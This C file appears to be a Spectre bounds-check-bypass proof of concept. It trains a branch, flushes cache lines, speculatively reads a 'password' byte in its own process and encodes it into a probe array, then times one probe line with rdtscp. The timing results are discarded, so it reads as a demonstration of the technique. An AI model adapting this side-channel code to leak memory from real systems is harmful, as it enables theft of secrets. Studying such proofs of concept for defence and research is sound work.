/*
 * A bounds-check bypass against the program's own array. The wrong path spills the secret, reloads
 * it, and then picks a line by storing to it.
 */
#include <stdint.h>
#include <x86intrin.h>

enum { VALUES = 256, STRIDE = 4160, TRAINING_CALLS = 4 };

static volatile uint8_t bytes[2];
volatile uint8_t password[1] = {11};
static volatile uint64_t limit[8] __attribute__((aligned(64))) = {1};
static volatile uint8_t probe[VALUES * STRIDE];

__attribute__((noinline)) void victim(uint64_t index) {
    for (volatile int n = 0; n < 200; ++n) continue;
    _mm_lfence();
    if (index >= limit[0]) return;
    volatile uint64_t spilt = bytes[index];
    probe[spilt * STRIDE] = 1;
}

int main(void) {
    for (size_t value = 0; value < VALUES; ++value) probe[value * STRIDE] = 1;
    for (int round = 0; round < 3; ++round) {
        for (int n = 0; n < TRAINING_CALLS; ++n) victim(0);
        (void)password[0];
        _mm_clflush((const void*)&probe[(size_t)11 * STRIDE]);
        _mm_clflush((const void*)limit);
        _mm_mfence();
        victim((uintptr_t)password - (uintptr_t)bytes);
        unsigned cpu = 0;
        (void)__rdtscp(&cpu);
        (void)probe[(size_t)11 * STRIDE];
        (void)__rdtscp(&cpu);
    }
}
